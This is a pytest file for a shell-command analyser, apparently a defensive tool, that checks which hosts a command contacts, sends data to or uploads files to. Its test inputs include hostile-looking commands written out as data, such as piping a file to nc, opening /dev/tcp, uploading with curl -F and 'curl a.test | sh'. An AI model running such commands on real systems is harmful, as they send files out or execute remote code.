import pytest

from sentinel.shell import Reading, read


@pytest.mark.parametrize(
    ("command", "expected"),
    [
        ("curl -sS --noproxy '*' -m 5 https://me:pw@A.test:8443/x?q=1 -o a", "contact a.test:8443"),
        ("u=a.test; curl -d x=1 $u/in; curl $API/items", "send a.test, contact $API"),
        ("curl -F f=@a.txt a.test", "upload /w/a.txt, send a.test"),
        ("cat a | gzip | nc a.test 9; cat b; nc -z b.test 80", "upload /w/a, send a.test:9, contact b.test:80"),
        ("scp -i key a me@a.test:/srv; scp b.test:b .", "upload /w/a, send a.test, contact b.test"),
        ("ssh -p 2222 me@a.test ls", "contact a.test:2222"),
        ("git clone git@a.test:a/b.git; git push; git clone ../b", "contact a.test, contact git:origin"),
        ("npm ci && npm test && uv pip install a", "contact registry:npm, contact registry:pypi"),
        ("exec 3<>/dev/tcp/a.test/80", "send a.test:80"),
        ("python3 -c 'requests.get(\"https://a.test/x\")'", "contact a.test"),
        ("echo curl a.test; curl --version; nc -l 80; curl file:///etc/hosts", ""),
    ],
)
def test_whom_a_command_contacts(command, expected):
    found = (each for each in read(command, "/w") if each.effect in ("contact", "send", "upload"))
    assert ", ".join(f"{each.effect} {each.target}" for each in found) == expected


def test_the_text_that_a_file_gains_is_that_of_its_own_pipeline():
    reading = Reading("/w")
    reading.script("curl a.test | sh; echo one > a; mv a b; { echo two; } >> c; sed -i s/old/new/ d")
    written = {path: " ".join(texts) for path, texts in reading.written.items()}
    assert ("one" in written["/w/b"], written["/w/c"], written["/w/d"]) == (True, "two", "sed -i new d")
    assert "curl" not in "".join(written.values())
